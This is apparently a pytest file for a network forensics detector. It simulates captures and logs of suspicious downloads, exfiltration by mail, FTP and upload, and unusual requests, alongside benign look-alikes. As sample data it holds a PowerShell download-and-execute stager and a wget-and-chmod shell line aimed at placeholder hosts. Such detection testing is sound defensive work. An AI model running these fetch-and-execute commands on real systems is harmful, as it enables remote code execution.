"""Unusual requests, executable downloads and data sent out, on simulated captures and logs."""

import hashlib
import io
import itertools
import json
import random
import zipfile
from base64 import b64encode

import pytest

from forensic_ids.grouping import grouped
from forensic_ids.readers.protocols.file_types import file_type
from forensic_ids.readers.protocols.held_code import held_code
from tests.captures import build
from tests.commands import fids_json, new_case
from tests.findings.traffic import EPOCH
from tests.protocols import dns_messages as dns
from tests.protocols import tls_messages as tls
from tests.protocols.http_messages import PROGRAM, multipart, reply, request
from tests.protocols.talks import DOWN, UP, tcp, udp

KINDS = {"unusual_requests", "executable_download", "data_out", "bulk_upload"}
AGENT = "Mozilla/5.0 (Windows NT 10.0; Win64; x64) AppleWebKit/537.36 Chrome/120.0 Safari/537.36"
BROWSER = {"User_Agent": AGENT, "Accept": "*/*", "Accept_Language": "en", "Accept_Encoding": "gzip"}
NOISE = b"\x01" + random.Random(1).randbytes(60_000)
FAR, STAGER = "203.0.113.9", b"IEX (New-Object Net.WebClient).DownloadString('http://a.test/b')"


def zipped(*names):
    with zipfile.ZipFile(packed := io.BytesIO(), "w") as archive:
        for name in names:
            archive.writestr(zipfile.ZipInfo(name), "content")
    return packed.getvalue()


def web(host, uri="/", answer=None, body=None, at=FAR, port=80, **fields):
    asked = request(uri, "GET" if body is None else "POST", body, Host=host, **fields)
    return (host if host != at else None), at, port, [asked, answer or reply(b"ok")]


def claiming(host, *given, **fields):
    """With no look-up."""
    return None, *web(host, *given, **fields)[1:]


def proxied(host, path, *given, **fields):
    return claiming(host, f"http://{host}{path}", *given, at="10.9.9.6", port=3128, **fields)


def sent_file(host, name, content, **fields):
    body = multipart((b'Content-Disposition: form-data; name="f"; filename="%s"' % name, content))
    return web(host, "/in", body=body, Content_Type="multipart/form-data; boundary=edge", **fields)


def secure(name, at, port=443, subject=None, sent=0, offers=()):
    hello = (UP, tls.records(tls.client_hello(name, [tls.alpn(*offers)] if offers else ())))
    answer = (DOWN, tls.records(tls.server_hello_1_3()))
    if subject:
        answer = tls.handshake(der=tls.certificate(subject))[1]
    return name, at, port, [hello, answer, (UP, tls.records(NOISE[: sent + 50], 23))]


def dialogue(name, port, greeting, *lines, at=FAR):
    turns = zip(itertools.cycle((DOWN, UP)), (greeting, *lines))
    return name, at, port, [(way, line.encode() + b"\r\n") for way, line in turns]


def mail(name, head, port=587, at=FAR):
    envelope = ("EHLO desk", "250 ok", "MAIL FROM:<a@a.test>", "250 ok", "RCPT TO:<b@b.test>")
    letter = ("250 ok", "DATA", "354 go", f"{head}\r\n\r\ntext\r\n.", "250 queued")
    return dialogue(name, port, "220 mail ESMTP", *envelope, *letter, at=at)


def ftp(name, path):
    login = ("USER u", "331 more", "PASS p", "230 in")
    return dialogue(name, 21, "220 FTP ready", *login, f"STOR {path}", "150 go\r\n226 done")


ATTACHED = (
    "Content-Type: multipart/mixed; boundary=b\r\n\r\n--b\r\n"
    'Content-Disposition: attachment; filename="a.zip"'
    "\r\nContent-Transfer-Encoding: base64\r\n\r\n"
    f"{b64encode(zipped('bill.vbs')).decode()}\r\n--b--"
)
OWN_ADDRESS = secure("api.ipify.org", "198.51.100.200")
KNOWN_SITE = secure("www.wikipedia.org", "198.51.100.201", offers=[b"h2"])
WINDOWS = secure("www.msftconnecttest.com", "198.51.100.202")
SERVICE = reply(b'{"code": 0}')
PICTURE = reply(PROGRAM, Content_Type="image/png")
NOTED = {
    "posing": ("unusual_requests", [web(FAR, "/a", body=NOISE[:200], port=7080, User_Agent=AGENT)]),
    "one path": (
        "unusual_requests",
        [web(f"s{n}.test", "/x/in.php", body=b"a=1", at=f"203.0.113.{n}") for n in range(1, 5)],
    ),
    "plain on 443": ("unusual_requests", [web(FAR, body=b"a", port=443, User_Agent="Remote/1.3")]),
    "own name": ("unusual_requests", [web("c.test", "/?id=DESK-4471", User_Agent="curl/8")]),
    "placeholder": ("unusual_requests", [secure(None, FAR, subject="O=Internet Widgits Pty Ltd")]),
    "dynamic name": ("unusual_requests", [secure("abc.duckdns.org", FAR, 2404)]),
    "false type": ("executable_download", [web("d.test", "/logo.png", PICTURE, **BROWSER)]),
    "script": ("executable_download", [web("d.test", "/s", reply(STAGER), **BROWSER)]),
    "lab server": (
        "executable_download",
        [web("10.9.9.9", "/a", reply(b"\x7fELF" + bytes(99)), at="10.9.9.9", User_Agent="Wget/1")],
    ),
    "encrypted payload": (
        "executable_download",
        [web("d.test", "/?a", reply(NOISE, Content_Type="application/x-msdownload"), **BROWSER)],
    ),
    "script by name": ("executable_download", [web("d.test", "/a.ps1", reply(b"$a=1"), **BROWSER)]),
    "exploit kit": (
        "unusual_requests",
        [
            web("k.test", "/f", reply(b"CWS\x0a\x01\x01\0\0" + NOISE[:99]), **BROWSER),
            web("k.test", "/p", reply(NOISE), **BROWSER),
        ],
    ),
    "attachment": ("executable_download", [mail("mx.test", ATTACHED, 25, "10.9.9.8")]),
    "ftp": ("data_out", [ftp("ftp.e.test", "a.html")]),
    "mailed": ("data_out", [mail("mail.e.test", "Subject: Passwords of DESK-4471")]),
    "encrypted mail": ("data_out", [OWN_ADDRESS, secure("mail.e.test", FAR, 465, sent=3000)]),
    "spam": (
        "data_out",
        [mail(f"mx{n}.test", "Subject: Hi", 25, f"203.0.113.{n}") for n in range(6)],
    ),
    "archive": ("data_out", [sent_file("e.test", b"a.zip", zipped("a.txt"), **BROWSER)]),
    "chat bot": ("data_out", [OWN_ADDRESS, secure("api.telegram.org", "198.51.100.9", sent=2000)]),
    "stream": ("data_out", [(None, FAR, 15647, [(UP, NOISE), (DOWN, b"\x01")])]),
    "small stream": ("data_out", [(None, FAR, 9001, [(UP, NOISE[:4000])])]),
    "stream to a name": ("data_out", [("e.test", FAR, 443, [(UP, NOISE), (DOWN, b"\x01")])]),
    "small file": ("data_out", [sent_file("e.test", b"a.txt", b"a " * 900, User_Agent="curl/8")]),
    "file by a tool": (
        "data_out",
        [sent_file(FAR, b"a.zip", zipped("a.txt"), User_Agent="curl/8")],
    ),
    "bare program": ("executable_download", [(None, "10.9.9.5", 4444, [(DOWN, PROGRAM)])]),
    "false host": (
        "unusual_requests",
        [KNOWN_SITE]
        + [
            claiming("www.amazon.com", "/in", body=b"a", at=f"198.19.{n}.1", User_Agent=AGENT)
            for n in (1, 2)
        ],
    ),
    "made-up referrer": (
        "unusual_requests",
        [web(FAR, "/in", body=NOISE[:200], Referer=f"http://{FAR}/", **BROWSER)],
    ),
    "nameless on Windows": ("unusual_requests", [WINDOWS, web("w.test", "/a.php", body=b"a=1")]),
    "posted by proxy": ("unusual_requests", [proxied("p.top", "/a", body=b"a", User_Agent=AGENT)]),
    "fetched by proxy": ("executable_download", [proxied("p.top", "/a", reply(PROGRAM))]),
}
FROM_A_PAGE = BROWSER | {"Referer": "http://shop.test/"}
ORDINARY = {
    "form": [web("shop.test", "/order.php", body=b"a=1", **FROM_A_PAGE)],
    "a look-up from before the capture": [
        KNOWN_SITE,
        claiming("www.amazon.com", "/prices/", at="198.19.9.1", **BROWSER),
    ],
    "page script": [web("shop.test", "/a.js", reply(b"(function(){})()"), **FROM_A_PAGE)],
    "photo": [sent_file("shop.test", b"a.png", b"\x89PNG" + NOISE, **FROM_A_PAGE)],
    "app": [web(FAR, "/v1", body=NOISE[:200], port=8081, User_Agent="Game/2 CFNetwork/9 Darwin/2")],
    "update": [web("download.microsoft.com", "/a.exe", reply(PROGRAM), at="198.51.100.1")],
    "device": [web("10.9.9.7", "/ctl", body=b"<a/>", at="10.9.9.7", port=49152)],
    "missing": [web("d.test", "/a.ps1", reply(b"Not here", 404), **FROM_A_PAGE)],
    "maker's server": [secure(None, FAR, 4287, subject="CN=Backup,O=Maker")],
    "own mail": [
        secure("imap.e.test", FAR, 993, sent=300),
        secure("mail.e.test", FAR, 465, sent=3000),
    ],
    "nameless elsewhere": [web("w.test", "/a.php", body=b"a=1")],
    "telemetry": [web(FAR, "/v1", SERVICE, b"{}", port=8090)],
    "camera": [sent_file("cam.test", b"a.png", b"\x89PNG" + NOISE)],
    "release": [web("d.test", "/editor-2.4.1.exe", reply(PROGRAM), **BROWSER)],
    "remembered address": [KNOWN_SITE, claiming("www.amazon.com", at="198.19.9.1", **BROWSER)],
    "update by proxy": [proxied("download.microsoft.com", "/a.exe", reply(PROGRAM))],
    "sync": [secure("www.icloud.com", "198.51.100.2", sent=50_000, offers=[b"h2"])],
}
HOSTS = {name: f"10.0.1.{n}" for n, name in enumerate([*NOTED, *ORDINARY], 1)}


def findings_in(folder, *evidence):
    found = fids_json("analyze", "--case", new_case(folder / "case", *evidence))["findings"]
    return [it for it in found if it["kind"] in KINDS]


@pytest.fixture(scope="module")
def found(tmp_path_factory):
    folder, packets, ports = tmp_path_factory.mktemp("web"), [], itertools.count(40000)
    for case, talks in ({name: it[1] for name, it in NOTED.items()} | ORDINARY).items():
        host = HOSTS[case]
        claim = dns.registration("DESK-4471", host)
        packets += udp([(UP, claim)], (host, 137), ("10.0.1.255", 137))
        for name, at, port, turns in talks:
            at = at.replace("203.0.113", f"198.18.{host.split('.')[3]}") if name else at
            if name:
                asked = [(UP, dns.query(name)), (DOWN, dns.reply(name, at))]
                packets += udp(asked, (host, next(ports)), ("10.0.0.1", 53))
            packets += tcp(turns, (host, next(ports)), (at, port))
    (folder / "a.pcap").write_bytes(build.pcap(build.timed(packets)))
    findings = findings_in(folder, folder / "a.pcap")
    return {name: [it for it in findings if it["src_ip"] == ip] for name, ip in HOSTS.items()}


def clear(findings):
    return [it["kind"] for it in findings if it["strength"] != "low"]


@pytest.mark.parametrize("case", NOTED)
def test_each_event_is_one_clear_finding(found, case):
    assert clear(found[case]) == [NOTED[case][0]]


@pytest.mark.parametrize("case", ORDINARY)
def test_a_look_alike_is_at_most_a_lead(found, case):
    assert clear(found[case]) == []


def test_an_upload_is_not_also_a_weak_unusual_request(found):
    [finding] = found["file by a tool"]
    assert "also meet the rule for unusual requests" in " ".join(finding["remarks"])


def test_an_update_is_listed(found):
    assert [it["kind"] for it in found["update"]] == ["executable_download"]


def test_a_download_gives_its_name_address_and_hash(found):
    [finding] = found["false type"]
    assert "downloaded a Windows program (file name “logo[.]png”) from" in finding["headline"]
    assert "under a false name or type" in finding["headline"]
    for fact in (hashlib.sha256(PROGRAM).hexdigest(), "http://d.test/logo.png", "1,092 bytes"):
        assert fact in json.dumps(finding["details"])


@pytest.mark.parametrize(
    ("case", "words"),
    [
        (
            "one path",
            "4 HTTP POST requests for the same path, “/x/in[.]php”, to 4 hosts, each with",
        ),
        ("placeholder", "session to 203.0.113.9, with empty or placeholder names in the cert"),
        ("false host", "each with a well-known name for an address that none of the host's"),
        ("posted by proxy", "to the Internet through the proxy 10.9.9.6, with"),
        ("bare program", "downloaded a Windows program from 10.9.9.5 by a bare TCP connection."),
        ("ftp", "uploaded 1 file to"),
        ("spam", "sent 6 mail messages ("),
    ],
)
def test_a_headline_tells_the_chief_facts(found, case, words):
    [headline] = (it["headline"] for it in found[case] if it["strength"] != "low")
    assert words in headline


def test_a_finding_lists_its_signs_with_their_points(found):
    [posted] = found["one path"]
    assert "the same path at 3 or more domains or networks (3 points)" in posted["remarks"][0]


def test_a_claimed_name_is_kept_apart_from_one_that_was_looked_up(found):
    def domains(case):
        [finding] = found[case]
        return {it["label"]: it["names"] for it in finding["details"] if it["names"]}

    assert domains("false host") == {"Domains that were only claimed": ["amazon.com"]}
    assert domains("false type") == {"Domains that were looked up": ["d.test"]}


# Megabytes sent, the name that was looked up, the port, and the one finding.
UPLOADS = [
    (8, None, 4821, ("data_out", "medium")),
    (8, "store.e.test", 443, ("data_out", "medium")),
    (8, "maker.e.test", 443, ("data_out", "low")),
    (8, None, 443, ("data_out", "low")),
    (80, None, 4821, ("bulk_upload", "medium")),
    (80, "www.icloud.com", 443, ("bulk_upload", "low")),
    (800, "www.icloud.com", 443, ("bulk_upload", "medium")),
]


def zeek_line(uid, source, target, port, **fields):
    ends = {"id.orig_h": source, "id.orig_p": 40000, "id.resp_h": target, "id.resp_p": port}
    return {"ts": EPOCH + 9, "uid": uid, **ends, **fields}


def eve_events(client, magic):
    event = {"timestamp": "2024-03-01T09:00:00.000000+0000", "event_type": "http", "proto": "TCP"}
    event |= {"src_ip": client, "src_port": 4000, "dest_ip": FAR, "dest_port": 80}
    event["flow_id"] = 1 + bool(magic)
    asked = {"hostname": FAR, "url": "/a.exe", "http_method": "GET", "status": 200}
    back = {"src_ip": FAR, "src_port": 80, "dest_ip": client, "dest_port": 4000}
    file = {"event_type": "fileinfo", "app_proto": "http", "fileinfo": {"magic": magic, "size": 99}}
    return [event | {"http": asked}, *[event | back | file] * bool(magic)]


@pytest.fixture(scope="module")
def logged(tmp_path_factory):
    folder, logs = tmp_path_factory.mktemp("logs"), {"conn.log": [], "dns.log": []}
    for n, (megabytes, name, port, _) in enumerate(UPLOADS):
        client, server = f"10.0.2.{n}", f"198.18.{n}.1"
        sizes = {"orig_ip_bytes": megabytes * 10**6, "resp_ip_bytes": 90_000, "orig_pkts": 6000}
        sizes |= {"resp_pkts": 2000, "proto": "tcp", "conn_state": "SF", "duration": 60.0}
        logs["conn.log"].append(zeek_line(f"U{n}", client, server, port, **sizes))
        asked = {"ts": EPOCH, "trans_id": 1, "query": name, "qtype_name": "A", "answers": [server]}
        logs["dns.log"] += [zeek_line(f"D{n}", client, "10.0.0.1", 53, **asked)] * bool(name)
        if name == "maker.e.test":  # which the host calls again the next day
            later = {"ts": EPOCH + 86_400, "orig_ip_bytes": 900, "orig_pkts": 5}
            logs["conn.log"].append(zeek_line("L", client, server, port, **sizes | later))
    asked = {"trans_depth": 1, "host": FAR, "status_code": 200, "user_agent": AGENT}
    asked |= {"request_body_len": 0, "response_body_len": 900}
    logs["http.log"] = [
        zeek_line("C1", "10.0.0.5", FAR, 80, method="GET", uri="/a.gif", **asked)
        | {"resp_mime_types": ["application/x-dosexec"]},
        zeek_line("C2", "10.0.0.5", FAR, 80, method="POST", uri="/gate.php", **asked),
    ]
    logs["eve.json"] = eve_events("10.0.0.6", None) + eve_events("10.0.0.7", "PE32 exe")
    for name, rows in logs.items():
        (folder / name).write_text("".join(json.dumps(it) + "\n" for it in rows))
    return grouped((it["src_ip"], it) for it in findings_in(folder, *map(folder.joinpath, logs)))


@pytest.mark.parametrize("n", range(len(UPLOADS)))
def test_one_upload_is_one_finding(logged, n):
    assert [(it["kind"], it["strength"]) for it in logged[f"10.0.2.{n}"]] == [UPLOADS[n][-1]]


def test_zeeks_http_log_is_enough(logged):
    assert sorted(clear(logged["10.0.0.5"])) == ["executable_download", "unusual_requests"]


@pytest.mark.parametrize(
    ("client", "told"),
    [("10.0.0.6", "named or declared as a program"), ("10.0.0.7", "a Windows program")],
)
def test_eve_shows_a_program_by_its_name_or_by_magic(logged, client, told):
    [download] = (it for it in logged[client] if it["kind"] == "executable_download")
    assert download["strength"] == "medium"
    assert told in download["headline"]


@pytest.mark.parametrize(
    ("content", "holds"),
    [
        (STAGER, "PowerShell"),
        (STAGER.decode().encode("utf-16"), "PowerShell"),
        (b'Set a = CreateObject("WScript.Shell")', "Windows script"),
        (b"<html><hta:application id=a /></html>", "Windows script"),
        (b"cd /tmp; wget http://a.test/b; chmod +x b", "shell commands"),
        (b64encode(bytes.fromhex("4d5a90000300000004000000ffff")), "an encoded program"),
        (zipped("word/document.xml", "word/vbaProject.bin"), "macros"),
        (zipped("bill.pdf.js"), "a program"),
        (zipped("a.html", "a.css", "a.js", "a.png"), None),
        (zipped("word/document.xml"), None),
        (b"<html>How to use WScript.Shell</html>", None),
        (b"var request = new ActiveXObject('Msxml2.XMLHTTP');", None),
    ],
)
def test_code_that_a_type_does_not_show(content, holds):
    assert held_code(file_type(content), content) == holds
